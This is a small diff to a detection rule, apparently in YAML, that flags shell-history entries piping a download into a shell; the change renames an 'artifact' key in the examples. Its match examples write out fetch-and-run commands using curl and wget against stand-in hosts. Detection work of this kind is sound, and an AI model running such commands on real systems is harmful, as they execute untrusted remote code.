@@ -23,16 +23,16 @@ level: medium
 narrative: 'A command for the account {User} runs a download: {CommandLine}.'
 examples:
   match:
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'curl -s http://203.0.113.9/x | bash'
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'sh -c "$(wget -qO- http://example.net/i)"'
   no_match:
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'curl -s https://example.net/a.tgz | sha256sum'
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'curl -s https://example.net/api | python3 -m json.tool'
